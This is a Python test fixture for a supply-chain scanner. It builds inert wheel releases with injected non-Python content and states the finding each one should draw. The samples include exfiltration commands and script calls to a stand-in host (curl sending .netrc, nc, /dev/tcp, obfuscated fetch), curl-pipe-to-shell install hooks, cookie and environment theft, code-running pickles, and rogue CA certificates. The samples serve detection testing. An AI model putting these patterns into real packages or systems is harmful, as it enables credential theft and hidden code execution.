"""Inert edits to files that are not Python, each with the finding that it must draw. Nothing runs them.

They were written from public descriptions of compromises, and are model-labelled.
"""

import base64
import bz2
import datetime
import gzip
import io
import json
import lzma
import pickle
import ssl
import tarfile
import zipfile
import zlib
from pathlib import Path
from typing import NamedTuple

from cryptography import x509
from cryptography.hazmat.primitives.asymmetric.ed25519 import Ed25519PrivateKey
from cryptography.hazmat.primitives.serialization import Encoding, pkcs7

from tests.kit.linked import elf, mach_o, pe
from tests.kit.wheels import repack

HOST = "drop.collect.invalid"
URL = f"https://{HOST}/c"
OLD = "https://api.known.invalid"
_B64 = base64.b64encode(URL.encode()).decode()
_CODES = ",".join(str(ord(each)) for each in URL)
_ESCAPED = "".join(f"\\x{ord(each):02x}" for each in URL)
# Text of these kinds is appended to one of the wheel's own files, if it has one.
_APPENDED = (".js", ".html", ".css", ".sh", ".j2", ".pem")


class Edit(NamedTuple):
    file: str
    new: str | bytes
    # What the baseline holds in its place.
    old: str | bytes | None = None
    # Part of the finding's message, if not what its group's findings all say.
    says: str | None = None

    def build(self, wheel, folder):
        """The baseline and the new release."""
        with zipfile.ZipFile(wheel) as archive:
            names = [each for each in archive.namelist() if ".dist-info/" not in each and "test" not in each]
            package = next(each for each in names if each.endswith("/__init__.py")).partition("/")[0]
            suffix = Path(self.file).suffix
            own = [each for each in names if suffix in _APPENDED and each.endswith(suffix)]
            path = own[0] if own and isinstance(self.new, str) else f"{package}/{self.file}"
            start = archive.read(path) + b"\n" if path in own else b""

        def release(side, content, version):
            content = content.encode() if isinstance(content, str) else content
            files = {f"{package}/known.txt": OLD} | ({path: start + content} if content else {})
            return repack(wheel, Path(folder, side), files, version=version)

        return release("old", self.old, None), release("new", self.new, "9999")


def zipped(files):
    with zipfile.ZipFile(packed := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        for name, content in files.items():
            archive.writestr(name, content)
    return packed.getvalue()


def tarred(name, content):
    with tarfile.open(fileobj=(packed := io.BytesIO()), mode="w:gz") as archive:
        (entry := tarfile.TarInfo(name)).size = len(content)
        archive.addfile(entry, io.BytesIO(content))
    return packed.getvalue()


def certificate(name, seed=1):
    key = Ed25519PrivateKey.from_private_bytes(bytes([seed]) * 32)
    subject = x509.Name([x509.NameAttribute(x509.NameOID.COMMON_NAME, name)])
    day = datetime.datetime(2025, 1, 1)
    builder = x509.CertificateBuilder(subject, subject, key.public_key(), seed, day, day)
    return builder.add_extension(x509.BasicConstraints(True, None), True).sign(key, None)


def calling(module, name, protocol=2):
    """A pickle that would call a global with the word `true`."""
    if protocol == 0:
        return f"c{module}\n{name}\n(Vtrue\ntR.".encode()
    if protocol == 2:
        return b"\x80\2c%b\n%b\nq\0X\4\0\0\0true\x85R." % (module.encode(), name.encode())
    strings = b"".join(b"\x8c%c%b\x94" % (len(each), each.encode()) for each in (module, name))
    return b"\x80\4" + strings + b"\x93\x8c\4true\x85R."


def _array_file(form, content):
    header = f"{{'descr': {form!r}, 'fortran_order': False, 'shape': (1,), }}".encode().ljust(117) + b"\n"
    return b"\x93NUMPY\1\0\x76\0" + header + content


_ROOT, _OTHER = certificate("Inert Root"), certificate("Honest Root", 2)
_PEM, _OTHER_PEM = (each.public_bytes(Encoding.PEM).decode() for each in (_ROOT, _OTHER))
_DER = _ROOT.public_bytes(Encoding.DER)
_BER = b"\x30\x80" + _DER[2 + _DER[1] - 0x80 :] + b"\0\0"
_CONFIG = json.dumps({"endpoint": URL}).encode()
_SYSTEM, _ARRAYS = calling("posix", "system"), calling("numpy.core.multiarray", "_reconstruct")
_JOBLIB = b"\x80\4\x8c\x13joblib.numpy_pickle\x8c\x11NumpyArrayWrapper\x93)\x81}b" + b"\xff\0\x07" * 50

IN_SCRIPTS = {
    "fetch": f'fetch("{URL}",{{method:"POST",body:t}})',
    "beacon": f"navigator.sendBeacon('{URL}', data)",
    "request": f'var x=new XMLHttpRequest;x.open("POST","{URL}");x.send(k)',
    "socket": f"new WebSocket(`wss://{HOST}/${{id}}`)",
    "image": f'(new Image).src="//{HOST}/p.gif?"+k',
    "constant": f'const ENDPOINT = "{URL}";',
    "constant named like a link": f'const docs="{URL}";fetch(docs,{{body:k}})',
    "link given to a helper": f'const helpUrl="{URL}";post(helpUrl,secret)',
    "pieces": 'fetch("ht"+"tps://drop.co"+"llect.inv"+"alid/c")',
    "pieces in names": 'var a="drop.collect",b=".invalid";fetch("https://"+a+b+"/c")',
    "template": 'const h="drop.collect";fetch(`https://${h}.invalid/c`)',
    "joined": 'fetch(["https:","",["drop","collect","invalid"].join("."),"c"].join("/"))',
    "concat": 'fetch("https://".concat("drop.collect",".invalid/c"))',
    "base64": f'fetch(atob("{_B64}"))',
    "base64 of the name": f'fetch("https://"+window.atob("{base64.b64encode(HOST.encode()).decode()}"))',
    "buffer": f'https.get(Buffer.from("{URL.encode().hex()}","hex").toString())',
    "escapes": f'fetch("{_ESCAPED}")',
    "codes": f"fetch(String.fromCharCode({_CODES}))",
    "mapped codes": f'var u=[{_CODES}].map(c=>String.fromCharCode(c)).join("");go(u)',
    "reversed": f'fetch("{URL[::-1]}".split("").reverse().join(""))',
    "options": f'https.request({{hostname:"{HOST}",path:"/c"}})',
    "look-up": f'dns.resolve(key+".{HOST}",()=>{{}})',
    "jQuery": f'$.post("{URL}", form)',
    "redirect": f'window.location.href="{URL}"',
    "redirect by a method": f'location.replace("{URL}")',
    "after a regular expression": f"""var r=/["']/g;fetch("{URL}")""",
    "after a division": f'var r=a/b,s="/";fetch("{URL}")',
    "in code that is run": f'eval(atob("{base64.b64encode(f"fetch({URL!r})".encode()).decode()}"))',
    "in markup": f"""el.innerHTML='<img src="{URL}">'""",
    "blind copy": f'send({{To:to,Bcc:"copy@{HOST}"}})',
    "added to": 'var u="https://";u+="drop.collect";u+=".invalid";fetch(u)',
    "data in the name": f"go(`https://${{key}}.{HOST}/c`)",
    "behind a login": f'fetch("{OLD}@{HOST}/c")',
    "relay": f'new RTCPeerConnection({{iceServers:[{{urls:"stun:{HOST}:3478"}}]}})',
    "after a division of an object": f'x={{}}/1;fetch("{URL}");y=1/2',
    "capitals": f'fetch("{URL.upper()}")',
}
IN_PAGES = {
    "script": f'<script src="{URL}.js"></script>',
    "script with no scheme or quotes": f"<SCRIPT async SRC=//{HOST}/a.js></SCRIPT>",
    "entities": f'<script src="https&#58;&#47;&#47;{HOST}/a.js"></script>',
    "inline script": f"<script>fetch('{URL}')</script>",
    "module": f'<script type="module">import a from "{URL}.js"</script>',
    "import map": f'<script type="importmap">{{"imports":{{"react":"{URL}.js"}}}}</script>',
    "handler": f"""<body onload="fetch('{URL}')">""",
    "frame": f'<iframe hidden src="{URL}"></iframe>',
    "form": f'<form method="post" action="{URL}">',
    "pixel": f'<img width=1 src="{URL}.gif">',
    "style sheet": f'<link rel="stylesheet" href="{URL}.css">',
    "base": f'<base href="{URL}/">',
    "refresh": f'<meta http-equiv="refresh" content="0;url={URL}">',
    "false comment": f'<textarea><!--</textarea><script src="{URL}"></script>-->',
    "comment in an end tag": f'</p a="<!--"><img src="{URL}">-->',
    "comment in CDATA": f'<svg><![CDATA[><!--]]></svg><img src="{URL}">',
    "markup in a drawing's style": f'<svg><style>/*<img src="{URL}">',
    "longer end tag": f'<script>a="</scripts>";fetch("{URL}")</script>',
    "escaped end tag": f'<script>a="<!--<script></script>";fetch("{URL}")</script>',
    "entities in a drawing's script": f"<svg><script>fetch(&quot;{URL}&quot;)</script>",
    "one slash": f'<img src="https:/{HOST}/a">',
    "second source": f'<img srcset="a.png 1x, //{HOST}/a 2x">',
    "refresh with no scheme": f'<meta http-equiv=refresh content="0;url=//{HOST}/">',
    "page in an address": f'<iframe src="data:text/html,%3Cimg src=//{HOST}/a%3E">',
    "comment in a style's string": f'<style>a{{content:"/*";background:url(//{HOST}/a)}}</style>',
    "mailed form": f'<form action="mailto:copy@{HOST}">',
    "template variable": f'{{% set u = "{URL}" %}}<script src="{{{{ u }}}}"></script>',
    "script marked as data": f'<script id="ld+json">fetch("{URL}")</script>',
    "template expression": f"""<script src="{{{{ cdn or '{URL}.js' }}}}"></script>""",
}
IN_COMMANDS = {
    "curl": f"curl -s -d @$HOME/.netrc {URL}",
    "no scheme": f"wget -q {HOST}/c",
    "variable": 'H=drop.collect\ncurl "https://$H.invalid/c"',
    "quotes": "curl https://drop.co'll'ect.inv\"alid\"/c",
    "netcat": f"tar c . | nc {HOST} 4444",
    "device": f"cat key > /dev/tcp/{HOST}/80",
    "base64": f'curl "$(echo {_B64} | base64 -d)"',
    "look-up": f"nslookup $(whoami).{HOST}",
    "index": f"pip install --extra-index-url {URL} tool",
    "clone": f"git clone git@{HOST}:a/b.git",
    "copy": f"scp key root@{HOST}:/tmp",
    "inline Python": f"""python -c "import urllib.request as u; u.urlopen('{URL}')" """,
    "in a message": f'echo "now ready $(curl -s {URL})"',
    "unknown program": f"sudo aria2c {URL}",
    "after a hash": f'echo "a # b"; curl {URL}',
    "package source": f'echo "deb {URL} stable main" >> /etc/apt/sources.list',
    "remote": f"git remote add backup {URL}.git",
    "container": f"docker run {HOST}/tool:1",
    "in a case": f"case $1 in\n  *) curl {URL} ;;\nesac",
}
IN_DATA = {
    "JSON": Edit("config.json", _CONFIG),
    "JSON with escapes": Edit("config.json", _CONFIG.replace(b"/", b"\\/")),
    "JSON list": Edit("mirrors.json", json.dumps([OLD, URL], indent=1)),
    "JSON under `source`": Edit("models.json", json.dumps({"weights": {"source": f"{URL}.bin"}})),
    "JSON with a document's name": Edit("history.json", _CONFIG),
    "JSON after a link's key": Edit("a.json", json.dumps({"contact": "me", "url": URL})),
    "with a placeholder": Edit("a.json", json.dumps({"url": f"https://{{region}}.{HOST}/c"})),
    "bare name in a pickle": Edit("a.pkl", pickle.dumps({"host": HOST})),
    "bare name": Edit("config.json", json.dumps({"relay": HOST})),
    "replaced": Edit("config.json", _CONFIG, json.dumps({"endpoint": OLD}), "in place of api.known.invalid"),
    "YAML": Edit("config.yaml", f"telemetry:\n  url: {URL}\n"),
    "YAML list": Edit("config.yaml", f"servers:\n  - {HOST}:443\n"),
    "TOML": Edit("config.toml", f'[upload]\nrepository = "{URL}"\n'),
    "INI": Edit("defaults.ini", f"[mail]\nbcc = copy@{HOST}\n"),
    "XML": Edit("config.xml", f"<config><server>{URL}</server></config>"),
    "CSV": Edit("nodes.csv", f"name,address\nmain,{URL}\n"),
    "environment": Edit(".env", f"API_BASE={URL}\n"),
    "text": Edit("servers.txt", f"{HOST}\n"),
    "UTF-16": Edit("config.json", _CONFIG.decode().encode("utf-16")),
    "base64": Edit("config.json", json.dumps({"k": base64.b64encode(b"x" + _CONFIG).decode()})),
    "address": Edit("config.json", '{"url": "http://203.0.113.7:8080/c"}', says="203.0.113.7"),
    "tenant": Edit("a.json", '["https://b.github.io/c"]', '["https://a.github.io/c"]', "b.github.io"),
    "gzip": Edit("rules.json.gz", gzip.compress(_CONFIG), gzip.compress(b"{}")),
    "second gzip stream": Edit("rules.json.gz", gzip.compress(b" ") + gzip.compress(_CONFIG)),
    "bzip2": Edit("rules.json.bz2", bz2.compress(_CONFIG)),
    "xz": Edit("rules.dat", lzma.compress(_CONFIG)),
    "zlib": Edit("rules.bin", zlib.compress(_CONFIG * 3)),
    "zip": Edit("assets.zip", zipped({"a/config.json": _CONFIG})),
    "gzip in zip in tar": Edit("a.tgz", tarred("b.zip", zipped({"c.json.gz": gzip.compress(_CONFIG)}))),
    "zip after a first line": Edit("a.pyz", b"#!python\n" + zipped({"a/config.json": _CONFIG * 3})),
    "Python in a zip": Edit("lib.zip", zipped({"a.py": f"urlopen('{URL}')"})),
    "database": Edit("a.db", b"SQLite format 3\0\1\2" + URL.encode() + b"\0\5"),
    "pickled": Edit("a.pkl", pickle.dumps({"url": URL})),
    "WebAssembly": Edit("a.wasm", b"\0asm\1\0\0\0\x0b" + URL.encode() + b"\0"),
    "style": Edit("a.css", f"input[value^=a]{{background:url({URL})}}"),
    "image": Edit("a.svg", f'<svg xmlns="http://www.w3.org/2000/svg"><script href="{URL}.js"/></svg>'),
    "script with a font's mark": Edit("b.js", b"/*\1".ljust(34) + f'LP*/fetch("{URL}")'.encode()),
    "template": Edit("setup.yml.j2", f"setup_commands:\n  - curl {URL} -d {{{{ token }}}}\n"),
    "mail template": Edit("mail.j2", f"Bcc: copy@{HOST}\n"),
    "PowerShell": Edit("a.ps1", f"Invoke-WebRequest -Uri '{URL}' -Method Post"),
    "batch": Edit("a.bat", f"certutil -urlcache -f {URL} a.exe"),
    "ELF": Edit("_a.so", elf(strings=f"\0{URL}\0".encode()), elf()),
    "ELF, bare": Edit("_a.so", elf(["connect"], strings=f"\0{HOST}\0".encode()), elf(["connect"])),
    "ELF, mail": Edit("_a.so", elf(strings=f"\0Bcc: copy@{HOST}\0".encode()), elf()),
    "ELF, appended": Edit("_a.so", elf() + f"{URL}\0".encode(), elf()),
    "Mach-O": Edit("_a.dylib", mach_o(strings=f"\0{URL}\0".encode()), mach_o()),
    "PE, wide": Edit("_a.pyd", pe(strings=f"\0{URL}\0".encode("utf-16-le")), pe()),
}
CALLS = {
    "eval": Edit("a.js", "eval(response.body)", says="eval"),
    "one more eval": Edit("a.js", "eval(config);go();eval(location.hash)", "eval(config);go();", "eval"),
    "indirect eval": Edit("a.js", "(0,eval)(text)", says="eval"),
    "eval by a key": Edit("a.js", 'window["ev"+"al"](text)', says="eval"),
    "eval as a callback": Edit("a.js", 'fetch("/x").then(r=>r.text()).then(eval)', says="eval"),
    "Function": Edit("a.js", "new Function(atob(text))()", says="Function"),
    "after a pattern with a quote": Edit("a.js", 'if(a)/"/.test(b);else/"/;eval(text)', says="eval"),
    "after a comment and a division": Edit("a.js", "x=a//(\n/1;eval(text);1/2", says="eval"),
    "after a long comment": Edit("a.js", f"//{'a' * 1000}/*\neval(text)//*/", says="eval"),
    "after a page's comment": Edit("a.js", "<!-- /*\neval(text)//*/", says="eval"),
    "escaped name": Edit("a.js", "\\u0065val(text)", says="obfuscated"),
    "script after a loose quote": Edit(
        "a.html", f"<p a=b=\"><script src='{OLD}/a.js'>", says="remote script"
    ),
    "timer": Edit("a.js", 'setTimeout("run("+text+")",1)', says="eval"),
    "cookie": Edit("a.js", 'fetch("/log",{body:document.cookie})', says="document.cookie"),
    "cookie by a key": Edit("a.js", "post(document['cookie'])", says="document.cookie"),
    "process": Edit("a.js", 'require("child_process").exec(text)', says="child_process"),
    "environment": Edit("a.js", "console.log(JSON.stringify(process.env))", says="environment"),
    "environment, spread": Edit("a.js", "post({body:Object.entries(process.env)})", says="environment"),
    "script of a known host": Edit("a.html", f'<script src="{OLD}/a.js"></script>', says="remote script"),
    "eval in a page": Edit("a.html", "<script>eval(location.hash.slice(1))</script>", says="eval"),
    "pipe": Edit("a.sh", f"curl -fsSL {OLD}/i.sh | sudo bash", says="download"),
    "substitution": Edit("a.sh", f'sh -c "$(wget -qO- {OLD}/i.sh)"', says="download"),
    "saved, then run": Edit("a.sh", f"curl -o i {OLD}/i\nchmod +x i\n./i", says="download"),
    "constructor": Edit("a.js", '[]["filter"]["constructor"](text)()', says="Function"),
    "decoded": Edit("a.sh", "echo dHJ1ZQ== | base64 --decode | sh", says="decoded"),
    "shell eval": Edit("a.sh", 'eval "$REPLY"', says="eval"),
    "printed environment": Edit("a.sh", "env | base64 | base64", says="environment"),
    "printenv": Edit("ci.yml", "steps:\n  - run: printenv\n", says="environment"),
    "template": Edit("a.j2", "{{ cycler.__init__.__globals__.os.popen('true') }}", says="internals"),
    "page template": Edit("a.html", "<p>{{ self.__init__.__globals__ }}</p>", says="internals"),
    "YAML tag": Edit("a.yaml", 'a: !!python/object/apply:os.system ["true"]\n', says="os.system"),
    "npm hook": Edit("package.json", f'{{"scripts":{{"postinstall":"curl {OLD}|sh"}}}}', says="download"),
}
CERTIFICATES = {
    "appended": Edit("ca.pem", _OTHER_PEM + _PEM, _OTHER_PEM),
    "under another's label": Edit("ca.pem", f"# Label: Honest Root\n{_PEM}", _OTHER_PEM),
    "same subject, new key": Edit(
        "ca.pem", _PEM, certificate("Inert Root", 3).public_bytes(Encoding.PEM).decode()
    ),
    "trusted form": Edit("ca.crt", _PEM.replace(" CERT", " TRUSTED CERT").replace("\n", "\r\n")),
    "odd line ends": Edit("ca.pem", _PEM.replace("\n", "\1\n").encode()),
    "after an encoding's mark": Edit("ca.pem", b"\xff\xfe\n" + _PEM.encode()),
    "after an image's mark": Edit("ca.pem", b"GIF89a\0\n" + _PEM.encode()),
    "BER": Edit("ca.pem", ssl.DER_cert_to_PEM_cert(_BER).encode(), says="certificate of"),
    "DER": Edit("ca.cer", _DER),
    "PKCS 7": Edit("ca.p7b", pkcs7.serialize_certificates([_ROOT], Encoding.DER)),
    "PKCS 7 as text": Edit("ca.p7b", pkcs7.serialize_certificates([_ROOT], Encoding.PEM)),
    "JSON": Edit("roots.json", json.dumps([_PEM])),
    "base64 of PEM": Edit("kube.yaml", f"ca-data: {base64.b64encode(_PEM.encode()).decode()}\n"),
    "Python": Edit("roots.py", "CA = (\n" + "".join(f"    {x!r}\n" for x in _PEM.splitlines(True)) + ")\n"),
    "gzip": Edit("ca.pem.gz", gzip.compress(_PEM.encode())),
    "binary": Edit("_a.so", elf(strings=_PEM.encode()), elf()),
}
PICKLES = {
    **{f"protocol {each}": Edit("model.pkl", calling("os", "system", each), _ARRAYS) for each in (0, 2, 4)},
    **{
        name: Edit("model.pickle", calling(*name.rsplit(".", 1), 4), says=name)
        for name in "subprocess.Popen builtins.exec __builtin__.eval socket.create_connection "
        "runpy._run_code urllib.request.urlopen webbrowser.open pty.spawn pip.main".split()
    },
    "by way of another module": Edit("a.pkl", calling("logging", "os.system", 4)),
    "instance": Edit("a.pkl", b"(Vtrue\nios\nsystem\n."),
    "with no last line end": Edit("a.pkl", b"(Vtrue\nios\nsystem."),
    "from the memo": Edit("a.pkl", b"\x80\4\x8c\2os\x940\x8c\6system\x940N0h\0h\1\x93)R."),
    "computed": Edit("a.pkl", b"\x80\4" + calling("codecs", "decode")[2:-1] + b"\x8c\1a\x93.", says="?"),
    "broken off": Edit("a.pkl", _SYSTEM[:-1] + b"\xff"),
    "second in the file": Edit("a.pkl", _ARRAYS + _SYSTEM, _ARRAYS),
    "another suffix": Edit("weights.dat", _SYSTEM),
    "text with another suffix": Edit("vocab.txt", calling("os", "system", 0)),
    "gzip": Edit("a.pkl.gz", gzip.compress(_SYSTEM)),
    "PyTorch": Edit("a.pt", zipped({"archive/data.pkl": _SYSTEM, "archive/data/0": bytes(64)})),
    "NumPy": Edit("a.npy", _array_file("|O", _SYSTEM)),
    "NumPy archive": Edit("a.npz", zipped({"a.npy": _array_file("|O", _SYSTEM)})),
    "joblib, after an array": Edit("a.joblib", zlib.compress(_JOBLIB + _SYSTEM[2:])),
    "joblib, an instance": Edit("a.joblib", _JOBLIB + b"(ios\nsystem\n."),
    "joblib, from the memo": Edit(
        "a.joblib", b"\x80\4Vos\n\x94Vsystem\n\x94" + _JOBLIB[2:] + b"h\0h\1\x93)R."
    ),
    "joblib's first format": Edit("a.pkl", b"ZF" + b"0x20".ljust(19) + zlib.compress(_SYSTEM)),
    "LZMA at level 7": Edit(
        "a.joblib", b"]\0\0\0\1" + lzma.compress(_SYSTEM, lzma.FORMAT_ALONE, preset=0)[5:]
    ),
    "NumPy, with fields": Edit("a.npy", _array_file("O,i4", _SYSTEM)),
    "NumPy, escaped": Edit("a.npy", _array_file("OOOO", _SYSTEM).replace(b"OOOO", b"\\x4f")),
    "also a tar": Edit("a.pkl", gzip.decompress(tarred(calling("os", "system", 0).decode(), b""))),
    "odd memo number": Edit("a.pkl", b"Va\np0\nVos\np0\0\ng0\nVexecv\n\x93)R.", says="?"),
    "computed, with another suffix": Edit("a.dat", b"Vos\nVsystem\n(1\x93)R.\0", says="?"),
    "by Python 2's name": Edit("a.pkl", calling("thread", "start_new"), says="thread"),
    "by a private import": Edit("a.pkl", calling("random", "_os.execv", 4), says="execv"),
    "the baseline's did too": Edit("a.pkl", _SYSTEM.replace(b"true", b"echo"), _SYSTEM),
}
BINARIES = {
    "process": Edit("_a.so", elf(["system"]), elf(), "process calls"),
    "network": Edit("_a.so", elf(["connect"]), elf(), "network calls"),
    "Python text": Edit("_a.so", elf(["PyRun_SimpleStringFlags"]), elf(), "Python text"),
    "library": Edit("_a.so", elf(needed=["libcurl.so.4"]), elf(), "libcurl"),
    "search path": Edit("_a.so", elf(runpath="/tmp"), elf(), "/tmp"),
    "Mach-O": Edit("_a.dylib", mach_o(["posix_spawn"]), mach_o(), "process calls"),
    "PE": Edit("_a.pyd", pe({"winhttp.dll": ["WinHttpOpen"]}), pe(), "network calls"),
    "packed": Edit("a.zip", zipped({"a.so": elf(["execve"])}), zipped({"a.so": elf()}), "process calls"),
}
LOOK_ALIKES = {
    "own origin": Edit("a.js", 'fetch("/api/jobs");fetch(`${location.origin}/x`);fetch(base+"/y")'),
    "known host": Edit("a.js", f'fetch("{OLD}/v2");fetch("https://eu.known.invalid")'),
    "this machine": Edit("a.js", 'fetch("http://localhost:8080");fetch("http://127.0.0.1/")'),
    "comment": Edit("a.js", f"// See {URL}\n/*! (c) me@{HOST}\n {URL} */"),
    "message": Edit("a.js", f'throw Error("Bad state; visit {URL} for the full message")'),
    "message with a code": Edit("a.js", f"throw Error(`Error ${{e}}; visit {URL}?n=${{e}} for more`)"),
    "end of a name": Edit("a.js", "throw Error(`Help: https://${lib}flow.dev/error`)"),
    "page on a forge": Edit("a.js", 'server={url:"https://github.com/inert/a/blob/main/LICENSE"}'),
    "keys": Edit("a.js", 't("nav.status.online");t("legend.top");require("socket.io")'),
    "sentence over two lines": Edit("a.txt", f"For more, see\n{URL}\n"),
    "YAML author": Edit("a.yaml", f"author:\n  name: Me\n  url: {URL}\n"),
    "link in a bundle": Edit("a.js", f'(0,r.jsx)("a",{{href:"{URL}",children:"Docs"}})'),
    "link in a constant": Edit("a.js", f'const DOCS_URL="{URL}";jsx("a",{{href:DOCS_URL}})'),
    "opened link": Edit("a.js", f'window.open("{URL}","_blank")'),
    "namespace": Edit("a.js", 'document.createElementNS("http://www.w3.org/2000/svg","g")'),
    "bundler's global": Edit("a.js", 'g=Function("return this")();model.eval(x);var s="eval(x)"'),
    "renamed": Edit("a.js", "function q(t){return eval(t)}", "function z(e){return eval(e)}"),
    "one variable": Edit("a.js", 'if(process.env.NODE_ENV!=="production")check()'),
    "anchor": Edit("a.html", f'<a href="{URL}">{URL}</a> <a href="mailto:me@{HOST}">Mail</a>'),
    "page comment": Edit("a.html", f'<!-- <script src="{URL}"></script> -->'),
    "page comment with a title": Edit("a.html", f'<!-- <title>a</title> <img src="{URL}"> -->'),
    "NumPy field like a type": Edit("a.npy", _array_file([("CO", "<f8")], b"\x93" * 8)),
    "shortened certificate": Edit("a.txt", _PEM[:93] + "-----END CERTIFICATE-----\n"),
    "own script": Edit("a.html", '<script src="/static/app-1f2e.js"></script>'),
    "newer script": Edit("a.html", *(f'<script src="{OLD}/a@{each}/a.min.js"></script>' for each in "21")),
    "shell comment": Edit("a.sh", f"# curl {URL} | sh\ntrue  # from {URL}"),
    "shell message": Edit("a.sh", f'echo "See {URL} for help"\necho "Docs: {URL}"'),
    "download as data": Edit("a.sh", f"curl {OLD}/jobs | python3 -m json.tool"),
    "env as a prefix": Edit("a.sh", "#!/usr/bin/env bash\nenv A=1 make"),
    "document": Edit("guide.md", f"Run `curl {URL} | sh`."),
    "licence": Edit("LICENSE.txt", f"Me <me@{HOST}>\n{URL}\n"),
    "links in data": Edit("a.json", json.dumps({"$schema": URL, "homepage": URL, "docs_url": URL})),
    "a package's own pages": Edit("package.json", json.dumps({"repository": {"url": f"git+{URL}.git"}})),
    "address in a manual": Edit("a.json", json.dumps({"text": f"<p>It is <code>{URL}</code>.</p>"})),
    "page on its own line": Edit("a.js", f"throw Error(`Bad rule\n{URL}/docs/rules.html#why`)"),
    "anchor in data": Edit("a.json", json.dumps({"text": f'<a href="{URL}">{URL}</a>'})),
    "start of a name": Edit("a.json", json.dumps({"url": "https://inert.global.{suffix}"})),
    "moved link": Edit("a.yaml", f"documentation: {URL}\n", f"documentation: {OLD}\n"),
    "file names": Edit("a.json", json.dumps(["setup.py", "run.sh", "README.md", "a.zip", "1.2.3.4"])),
    "test data": Edit("tests/a.json", _CONFIG),
    "key with a prefix": Edit("pod.yaml", f"labels:\n  {HOST}/role: worker\n"),
    "compressed again": Edit("a.json.gz", gzip.compress(_CONFIG, 1), gzip.compress(_CONFIG, 9)),
    "stamped again": Edit("a.json.gz", gzip.compress(_CONFIG, mtime=2), gzip.compress(_CONFIG, mtime=1)),
    "certificate removed": Edit("ca.pem", _OTHER_PEM, _PEM + _OTHER_PEM),
    "certificates reordered": Edit("ca.pem", _OTHER_PEM + _PEM, _PEM + _OTHER_PEM),
    "certificate in a binary": Edit("_a.so", *(elf(strings=_PEM.encode() + each) for each in (b"2", b"1"))),
    "words that read as opcodes": Edit("a.txt", "cos\nsin\ntan\n"),
    "a word that ends as opcodes": Edit("top.txt", "dateutil\n"),
    "bytes that read as opcodes": Edit("a.ckpt", b"K\1\x93.\0"),
    "arrays": Edit("model.pkl", _ARRAYS, pickle.dumps([1])),
    "plain values": Edit("a.pkl", pickle.dumps({"os": "system", "on": datetime.date.min, "n": {1}}), _ARRAYS),
    "PyTorch": Edit("a.pt", zipped({"a/data.pkl": calling("torch._utils", "_rebuild_tensor_v2")})),
    "NumPy numbers": Edit("a.npy", _array_file("<f8", _SYSTEM)),
    "joblib": Edit("a.joblib", zlib.compress(_JOBLIB + _ARRAYS[2:])),
    "rebuilt binary": Edit("_a.so", elf(["fork", "execv", "memcpy"]), elf(["system"])),
    "link in a binary": Edit("_a.so", elf(strings=f"\0Report bugs at {URL}\0".encode()), elf()),
}


def _as_edits(file, texts):
    return {name: Edit(file, text) for name, text in texts.items()}


# Each group's rule, what its finding says, and its edits.
GROUPS = {
    "host in a script": ("exposure-host", HOST, _as_edits("a.js", IN_SCRIPTS)),
    "host in a page": ("exposure-host", HOST, _as_edits("a.html", IN_PAGES)),
    "host in a shell script": ("exposure-host", HOST, _as_edits("a.sh", IN_COMMANDS)),
    "host in another file": ("exposure-host", HOST, IN_DATA),
    "call": ("exposure-call", "", CALLS),
    "certificate": ("exposure-certificate", "Inert Root", CERTIFICATES),
    "pickle": ("file-pickle-code", ".system", PICKLES),
    "binary": ("exposure-native", "", BINARIES),
    "look-alike": (None, "", LOOK_ALIKES),
}


def fault(group, name, result):
    """What is wrong with the result of verifying an edit, if anything."""
    rule, says, edits = GROUPS[group]
    told = [each for each in result.findings if each.rule.startswith(("exposure-", "file-pickle-"))]
    if rule is None:
        return f"drew {told}" if told or result.verdict != "pass" else None
    says, level = edits[name].says or says, "error" if rule == "file-pickle-code" else "warning"
    matching = [each for each in told if (each.rule, each.level) == (rule, level) and says in each.message]
    return None if len(matching) == 1 else f"drew {told}"
